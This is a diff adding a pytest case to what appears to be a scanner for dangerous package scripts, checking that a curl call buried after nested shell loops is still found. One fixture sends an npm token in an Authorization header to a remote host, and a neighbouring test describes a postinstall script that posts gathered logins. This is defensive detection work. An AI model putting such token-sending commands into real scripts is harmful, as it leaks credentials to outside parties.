@@ -143,6 +143,14 @@ def test_a_secret_sent_by_other_code(path, code, is_danger):
     assert dangers({path: code}) == ({("remote.dangerous", "secret-sent")} if is_danger else set())
 
 
+@pytest.mark.parametrize(("last", "is_danger"), [('-H "Authorization: $NPM_TOKEN"', True), ("-T build.tgz", False)])
+def test_the_end_of_a_script_with_nested_loops_is_reached(last, is_danger):
+    names = " ".join(f"file{number}" for number in range(40))
+    loops = "".join(f"for {name} in {names}; do\n" for name in "abc") + "echo $a $b $c\n" + "done\n" * 3
+    found = dangers({"release.sh": f"{loops}curl {last} {NEW}\n"})
+    assert found == ({("remote.dangerous", "secret-sent")} if is_danger else set())
+
+
 def test_nx():
     """A postinstall script sets the machine's agents to search, gathers logins, and posts them to a known forge."""
     code = f"""
